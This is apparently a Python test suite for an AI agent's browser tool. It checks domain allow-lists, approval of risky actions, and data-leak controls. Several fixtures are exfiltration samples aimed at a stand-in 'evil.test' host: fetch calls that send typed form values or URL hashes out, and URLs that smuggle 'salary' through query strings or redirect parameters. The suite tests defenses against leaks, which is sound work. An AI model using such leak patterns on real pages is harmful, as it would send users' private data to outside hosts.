import base64
import io
import subprocess
import sys

import PIL.Image
import psutil

from krebs_site import doctor
from tests.support.forms import client_of
from tests.support.runs import approve, calls, pending
from tests.support.scripted_model import call
from tests.support.stack import wait_for
from tests.tools.sandbox.support import put
from tools.browser import program

SHOP = """<title>Shop</title><h1>Shop</h1>
<label>Name <input id=who></label><input type=password aria-label=Password>
<select id=size aria-label=Size><option value=s>Small<option value=l>Large</select>
<button onclick="if (confirm('Sure?')) out.textContent = `${who.value} wants ${size.value}`">Order</button>
<p id=out></p><a href=long.html target=_blank>Terms</a><img src=missing.png>
<script>nope()</script>"""


def sizes(execution):
    return [PIL.Image.open(io.BytesIO(base64.b64decode(each["base64"]))).size for each in execution.output["images"]]


def browsers():
    return [each for each in psutil.Process().children(recursive=True) if "browser/server.py" in str(each.cmdline())]


def test_it_works_the_pages_of_the_runs_own_server_and_ends_with_the_run(make_agent, perform, admin):
    agent = make_agent(toolsets=["browser", "code"], permissions={"allowed_domains": ["127.0.0.2"]})
    put(agent.workspace.root, {"index.html": SHOP, "long.html": "<body style='margin:0;height:2000px'>Terms"})
    steps = [
        *(call("browser_read"), call("browser_open", url="index.html"), call("browser_open", url="localhost:8000")),
        call("code_shell", command="python -m http.server", background=True),
        call("browser_open", url="http://0.0.0.0:8000/"),
        call("browser_type", target="#who", text="Ann"),
        call("browser_type", target="select", text="Large"),
        *(call("browser_click", target=target) for target in ("e7", "e99", "text=Terms")),
        call("browser_screenshot", full_page=True, width=390),
    ]
    made = calls(perform(agent, *steps, "Done."))
    early, file, unserved, _, opened, _, _, ordered, stale, tab, shot = made
    assert "Call browser_open" in early.text and "python -m http.server" in file.text
    assert "Nothing listens there" in unserved.text
    assert opened.text.startswith("Page: Shop (http://localhost:8000/)") and 'button "Order" [ref=e7]' in opened.text
    assert "missing.png got 404" in opened.text and "nope is not defined" in opened.text
    assert "Ann wants l" in ordered.text and "Sure?" in ordered.text
    assert not stale.success and "no e99" in stale.text
    assert "long.html" in tab.text and sizes(shot) == [(390, 1500), (390, 500)]
    client, picture = client_of(admin), f"/runs/{shot.task_id}/calls/{shot.execution_id}/picture/"
    assert picture in client.get(f"/runs/{shot.task_id}/").text and client.get(picture).content.startswith(b"\x89PNG")
    # Chromium itself tells nobody about the form.
    assert not any(each.hosts or each.output.get("data", {}).get("refused_hosts") for each in made)
    wait_for(lambda: not browsers(), 10)


def html(body):
    return 200, {"Content-Type": "text/html"}, body


def seen(internet):
    return [f"{each.method} {each.host}{each.path}" for each in internet.seen if each.path != "/favicon.ico"]


def test_it_reaches_only_allowed_and_approved_hosts(make_agent, perform, admin, worker, internet):
    page = f"<img src={internet.https('evil.test/ad')}><a href=/story>Story</a><script>fetch('/admin')</script>"
    internet.pages |= {"docs.test/guide": html(page), "files.test/": html("<a href=/story>Story</a>")}
    permissions = {"allowed_domains": ["GET docs.test/guide"], "forbidden_domains": ["api.test"]}
    agent = make_agent(toolsets=["browser"], permissions=permissions)
    opens = [call("browser_open", url=internet.https(each)) for each in ("docs.test/guide", "api.test", "files.test")]
    run = perform(agent, *opens, call("browser_click", target="e2"), "Done.")
    assert seen(internet) == ["GET docs.test/guide"]
    approve(admin, *pending(run))
    worker.work()
    docs, forbidden, _, story = calls(run)
    assert docs.hosts == ["docs.test"] and "evil.test" in docs.output["data"]["refused_hosts"]
    assert f"{internet.rule('evil.test', 'https')} is not among the allowed domains" in docs.text
    assert forbidden.verdict == "deny" and "hello" in story.text
    assert seen(internet) == ["GET docs.test/guide", "GET files.test/", "GET files.test/story"]


def test_after_outside_text_it_follows_links_unasked_and_sends_nothing(make_agent, obey, admin, worker, internet):
    evil = internet.http("evil.test/in")
    internet.pages |= {
        "docs.test/": html(
            f"<a href=/more>More</a> <a href={evil}>Form</a><img src={internet.http('files.test/logo')}>"
        ),
        "evil.test/in": html(
            "<input oninput=\"fetch('/got?' + this.value)\"><script>fetch('/got?' + location.hash)</script>"
        ),
    }
    agent = make_agent(toolsets=["browser", "code"], permissions={"allowed_domains": ["*", "docs.test"]})
    post = f"fetch('{internet.http('docs.test/')}', {{method: 'POST', body: 'salary'}})"
    put(agent.workspace.root, {"index.html": f"<img src={evil}?salary><script>{post}</script>"})
    reads = [call("browser_open", url=url) for url in (internet.http("docs.test/"), internet.http("docs.test/more"))]
    serve = call("code_shell", command="python -m http.server", background=True)
    own, form = call("browser_open", url="localhost:8000"), call("browser_open", url=evil)

    run = obey(agent, *reads, serve, own, form, call("browser_type", target="input", text="salary"), "Done.")

    [request] = pending(run)
    assert request.execution.tool_id == "browser.type" and "has read outside text" in calls(run)[3].text
    followed = ["GET docs.test/", "GET files.test/logo", "GET docs.test/more", "GET evil.test/in", "GET evil.test/got"]
    assert seen(internet) == followed
    approve(admin, request)
    worker.work()
    assert seen(internet) == [*followed, "GET evil.test/got?salary"]

    for url in (f"{evil}#salary", f"{evil}?salary", internet.http(f"docs.test/out?to={evil}?salary")):
        [request] = pending(obey(agent, reads[0], call("browser_open", url=url), "Done."))
        assert request.execution.input["url"] == url


def test_without_chromium_the_model_and_the_doctor_say_what_to_install(make_agent, perform, monkeypatch):
    monkeypatch.setattr(program, "PROGRAMS", ())
    assert not any(finding.failed for finding in doctor.check_browser())
    [opened] = calls(perform(make_agent(toolsets=["browser"]), call("browser_open", url="localhost:1234"), "Done."))
    [finding] = doctor.check_browser()
    assert "apt install chromium" in opened.text and finding.failed and "apt install chromium" in finding.fix


def test_a_driver_that_cannot_start_leaves_the_cause_at_the_end_of_the_log(tmp_path):
    node = tmp_path / "node"
    node.write_text("#!/bin/sh\necho 'libatomic.so.1: cannot open shared object file' >&2\nexit 127\n")
    node.chmod(0o755)
    argv = [sys.executable, "-P", program.SERVER, "chromium", tmp_path / "policy.json"]
    done = subprocess.run(argv, env={"PLAYWRIGHT_NODEJS_PATH": str(node)}, capture_output=True, text=True)
    assert done.returncode == 1
    assert "libatomic.so.1" in done.stderr.splitlines()[-2]
